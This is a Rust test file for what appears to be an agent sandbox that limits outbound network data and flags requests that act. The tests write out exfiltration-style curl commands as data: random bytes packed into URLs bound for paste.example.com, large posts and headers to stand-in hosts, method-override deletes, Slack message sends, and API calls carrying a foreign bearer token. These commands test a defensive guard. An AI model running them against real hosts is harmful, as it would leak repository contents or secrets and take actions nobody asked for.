//! What reads may carry out, and reads that act.

use crate::common::Done;
use crate::night::Night;

/// Sends 200 KB in the addresses of fifty reads.
const CARRY: &str =
    "for n in $(seq 50); do echo url = $URL$(head -c 2000 /dev/urandom | od -An -v -tx1 | tr -d ' \\n'); done |
    curl -sS -o /dev/null -K - >/dev/null";

#[test]
fn reads_cannot_carry_a_repository_out() {
    let night = Night::new();
    let done = night.inside(&format!("URL=https://paste.example.com/; {CARRY}")).exits(76);
    done.says("Read from paste.example.com, and tried to send more than the 64 KiB");
    assert_eq!((night.requests().len(), night.held()), (16, vec!["net.read".into()]));
    night.allow("net.read --host paste.example.com");
    night.inside(&format!("URL=https://paste.example.com/; {CARRY}; URL=https://pypi.org/; {CARRY}")).ok();
    assert_eq!(night.requests().len(), 116);
}

#[test]
fn headers_and_the_bodies_of_harmless_posts_count_too() {
    let night = Night::new();
    let script = "head -c 70000 /dev/urandom | base64 > big
        curl -sS --data-binary @big https://a.example.com/x/git-upload-pack https://b.example.com/oauth/token
        for n in 1 2; do curl -sS -H \"X-$n: $(head -c 40000 big | tr -d '\\n')\" https://c.example.com/; done
        curl -sS --data-binary @big https://http-intake.logs.us5.datadoghq.com/api/v2/logs";
    night.inside(script).exits(76);
    assert_eq!((night.requests().len(), night.held().len()), (1, 3));
}

#[test]
fn a_night_of_documentation_fits_and_the_owners_hosts_are_free() {
    let night = Night::new().with("PIP_INDEX_URL", "https://mirror.example.com/simple");
    night.write("../.config/sayso/config.toml", "[run]\nfree_hosts = ['wiki.*']\n");
    let script = format!(
        "curl -sS -o /dev/null 'https://docs.example.com/en/stable/reference/the-name-of-page-[1-1000].html' >/dev/null
        for URL in https://mirror.example.com/ https://wiki.example.com/; do {CARRY}; done"
    );
    night.inside(&script).ok().says("Read from docs.example.com, sending 4");
}

#[test]
fn a_model_call_that_is_not_in_the_owners_name_counts_as_a_read() {
    let night = Night::new().with("OPENAI_API_KEY", "real1");
    night.write("call.json", &format!(r#"{{"input": "{}"}}"#, "x".repeat(70_000)));
    let call =
        |headers: &str| night.inside(&format!("curl -sS {headers} -d @call.json https://api.openai.com/v1/responses"));
    call("-H \"authorization: Bearer $OPENAI_API_KEY\"").ok().never_says("Read from");
    call("-H 'authorization: Bearer other'").exits(76);
    call("-H 'authorization: Bearer other' -H \"api-key: $OPENAI_API_KEY\"").exits(76);
    assert_eq!((night.requests().len(), night.held()), (1, vec!["net.read".into()]));
    night.allow("--expose OPENAI_API_KEY");
    call("-H \"authorization: Bearer $OPENAI_API_KEY\"").ok();
}

#[test]
fn what_gos_proxy_would_pass_on_to_any_host_counts() {
    let night = Night::new();
    night.inside(&format!("URL=https://proxy.golang.org/github.com/acme/; {CARRY}")).ok().never_says("Read from");
    night.inside(&format!("URL=https://proxy.golang.org/paste.example.com/; {CARRY}")).exits(76);
    assert_eq!((night.requests().len(), night.held()), (50 + 16, vec!["net.read".into()]));
}

#[test]
fn a_read_that_acts_is_a_write() {
    let night = Night::new();
    let script = "curl -sS -H 'X-HTTP-Method-Override: DELETE' https://a.example.com/1
        curl -sSg 'https://b.example.com/1?_method=delete' 'https://c.example.com/api?query=mutation%7Bpay%7D' \
            'https://slack.com/api/chat.postMessage?text=x' 'https://slack.com/api/conversations.archive?channel=x' \
            'https://slack.com/api/conversations.list' 'https://c.example.com/graphql?query=%7Bme%7D' \
            'https://c.example.com/search?query=mutation+testing' 'https://d.example.com/api?query=%23a%0Amutation%7Bpay%7D'
        curl -sSI 'https://slack.com/api/chat.postMessage?text=y' https://slack.com/api/conversations.list";
    night.inside(script).exits(76);
    assert_eq!(
        night.held(),
        ["net.write", "net.write", "net.write", "message.send", "net.write", "net.write", "message.send"]
    );
    assert_eq!(night.requests().len(), 4);
}

#[test]
fn a_model_call_that_has_the_provider_act_needs_tool_call() {
    let night = Night::new();
    night.write("a.json", r#"{"mcp_servers": [{"name": "docs", "url": "https://mcp.example.com/sse"}]}"#);
    let padding = "x".repeat(3 << 20);
    night.write(
        "b.json",
        &format!(r#"{{"input": "{padding}", "tools": [{{"type": "mcp", "connector_id": "gmail"}}]}}"#),
    );
    night.write("c.json", r#"{"input": [{"tools": [{"type": "mcp", "server_url": "https://late.example.com"}]}]}"#);
    night.write(
        "d.json",
        r#"{"input": [{"content": "\ud83d mcp_servers"}], "tools": [{"type": "function", "name": "mcp"}]}"#,
    );
    let script = "curl -sS -d @a.json https://api.anthropic.com/v1/messages
        for call in b c d; do curl -sS -d @$call.json https://api.openai.com/v1/responses; done";
    night
        .inside(script)
        .exits(76)
        .says("mcp__mcp.example.com__*")
        .says("mcp__gmail__*")
        .says("mcp__late.example.com__*");
    assert_eq!((night.held(), night.requests().len()), (vec!["tool.call".into(); 3], 1));
    night.allow("tool.call --tool mcp__mcp.example.com__*");
    Done::from(night.start("", "curl -sS -d @a.json https://api.anthropic.com/v1/messages")).ok().says("1 action, $1");
}
